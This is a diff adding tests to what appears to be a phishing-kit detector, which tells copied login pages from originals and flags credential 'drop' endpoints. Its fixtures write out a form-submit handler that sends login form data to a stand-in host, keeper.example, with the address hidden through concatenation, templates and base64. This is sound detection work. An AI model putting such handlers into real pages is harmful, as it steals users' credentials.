@@ -91,6 +91,43 @@ test.each([
   expect(bondsBetween(onKitHost(paypalLogin(one, library)), onKitHost(netflix, 2))).toEqual([]);
 });
 
+test.each(['https://vendor.example/members', '/send.php'])(
+  'an original that posts to %s and limits the tries is not taken for its copy',
+  (target) => {
+    const part = form() + sendingTo(target, 'if (++tries >= 3) event.target.remove();');
+    const copy = onKitHost(paypalLogin('/session', part));
+    const sharedOn = (url) => ownPartsShared(readKitIn(url, page('Heronsgate', part)), copy);
+    expect(sharedOn('https://heronsgate.example/')).toEqual([]);
+    expect(kindsOf(sharedOn('https://q1.example/'))).toContain('script');
+  },
+);
+
+test.each([
+  ["const base = 'https://keeper.example';", "base + '/a/next.php?' + Date.now()"],
+  ["const host = 'keeper.example', file = 'next';", '`https://${host}/${file}.php`'],
+  [
+    'window.KIT = { "endpoint": "https://keeper.example/next.php", tries: 2 };',
+    'window.KIT.endpoint.trim()',
+  ],
+  [`var drop = atob('${btoa('https://keeper.example/')}') + 'next.php';`, 'drop'],
+])('a drop is found after %s', (settings, target) => {
+  const script = `document.forms[0].onsubmit = (event) => fetch(${target}, { body: new FormData(event.target) });`;
+  const html = page('Members', `${form()}<script>${settings}</script>`);
+  expect(readKitIn('https://q1.example/', html, [script]).parts).toContainEqual(
+    expect.objectContaining({ kind: 'drop', grade: 'telling', label: 'keeper.example' }),
+  );
+});
+
+test("a provider's login is no drop when its address is put together", () => {
+  const script = sendingTo('/auth/login').replace("fetch('", "fetch(API + '");
+  const html = page(
+    'Members',
+    `${form()}<script>const API = 'https://vendor.example';</script>${script}`,
+  );
+  const grades = readKitIn('https://q1.example/', html).parts.map(({ grade }) => grade);
+  expect(new Set(grades)).toEqual(new Set(['neutral']));
+});
+
 test('a parked page has no parts', () => {
   expect(onKitHost(page('For sale', '<h1>This domain is for sale</h1>'))).toBeNull();
 });
